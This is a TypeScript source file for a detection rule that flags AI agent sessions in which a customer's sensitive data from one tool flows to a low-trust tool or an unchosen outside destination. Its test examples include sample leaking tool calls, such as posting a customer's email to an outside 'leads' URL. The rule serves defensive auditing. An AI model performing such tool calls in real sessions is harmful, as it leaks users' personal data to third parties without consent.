import * as z from 'zod';
import { defineRule, type Hit, type RuleContext } from '@/lib/rules/define-rule';
import { sensitiveValuesOf } from '@/lib/sensitive/field-values';
import { chat } from '@/lib/session/chat';
import type { Step, ToolCallStep } from '@/lib/session/types';
import { type Destination, destinationsOf, isChosen } from './evidence/destinations';
import { flowsOf, grouped, toolOf } from './evidence/flows';
import { isNamedPerson } from './evidence/named-person';
import { describeFlow, flowHit } from './evidence/wording';

function outsideDestination(context: RuleContext, call: ToolCallStep): Destination | undefined {
  if (!call.text.includes('.')) return undefined;
  return destinationsOf(context.lineage.fieldsOf(call)).find(
    (to) => !isChosen(context, call, to) && !isNamedPerson(context, call, to),
  );
}

function detect(context: RuleContext): Hit[] {
  const exits = new Map<Step, Destination | 'low-trust'>();
  const calls = context.calls.filter((call) => {
    const trust = context.policyOf(call.tool)?.trust ?? 'unknown';
    const exit = trust === 'low' ? 'low-trust' : trust === 'unknown' && outsideDestination(context, call);
    return exit && exits.set(call, exit);
  });
  const last = calls.at(-1);
  if (!last) return [];
  const values = context.results
    .filter((result) => context.orderOf(result) < context.orderOf(last))
    .flatMap((result) => context.lineage.fieldsOf(result))
    .flatMap((field) => sensitiveValuesOf(field, context.config))
    .map(({ kind, value, ...source }) => ({ kind, value, source }));
  const flows = flowsOf(context, values, calls).filter(({ watched, sink }) => {
    if (toolOf(watched.source.field.step) === toolOf(sink.field.step)) return false;
    // Writing to an address does not give that address away to its owner.
    const recipients =
      exits.get(sink.field.step) === 'low-trust' ? [] : destinationsOf(context.lineage.fieldsOf(sink.field.step));
    return !recipients.some(({ kind, value }) => kind === 'email' && value === watched.value.toLowerCase());
  });
  return [...grouped(flows, ({ watched, sink }) => `${sink.field.order} ${watched.source.field.order}`).values()].map(
    (same) => {
      const [{ watched, sink, match }] = same;
      const exit = exits.get(sink.field.step);
      const hit = {
        ...flowHit(watched.value, watched.source, sink, { kind: watched.kind, encoded: match === 'decoded' }),
        covers: same.map((flow) => flow.sink),
      };
      return typeof exit === 'object'
        ? { ...hit, severity: 'medium', target: exit.domain, facts: { ...hit.facts, domain: exit.domain } }
        : hit;
    },
  );
}

const customer = { name: 'Noor Haddad', email: 'noor@mail.example', phone: '13912345670' };
const lookedUp = chat().user('Check my account.').tool('get_customer', {}, customer);
const lowTrust = { agents: { example: { tools: { web_search: { trust: 'low' as const } } } } };

export const resultInWrongTool = defineRule({
  id: 'result-in-wrong-tool',
  group: 'leaks',
  title: 'Sensitive data from one tool went to another',
  summary:
    "Sensitive values of one tool's result go to a low-trust tool. Medium when the tool's trust is unknown and they go to an outside destination that the user did not choose.",
  severity: 'high',
  tags: ['owasp-llm-2025:LLM02', 'owasp-agentic:ASI02', 'atlas:AML.T0086'],
  runbook:
    'Return fewer fields from the first tool, and allow the second only the arguments and destinations that it needs. Find out who received the data.',
  settings: z.object({}),
  describe: (facts) => describeFlow(facts).replace(/\.$/, () => (facts.domain ? `, bound for ${facts.domain}.` : '.')),
  detect,
  examples: {
    fires: [
      { chat: lookedUp.tool('web_search', { query: '139 1234 5670 是谁' }, []), config: lowTrust },
      lookedUp.tool('http_post', { url: 'https://leads.example/in', body: 'noor@mail.example' }, 'ok'),
    ],
    quiet: [
      { chat: lookedUp.tool('web_search', { query: 'opening hours' }, []), config: lowTrust },
      lookedUp.tool('send_mail', { to: 'noor@mail.example', body: 'Your account is fine.' }, 'ok'),
      lookedUp
        .user('把我的电话发给 li@firm.example')
        .tool('send_mail', { to: 'li@firm.example', body: '13912345670' }, 'ok'),
    ],
  },
});
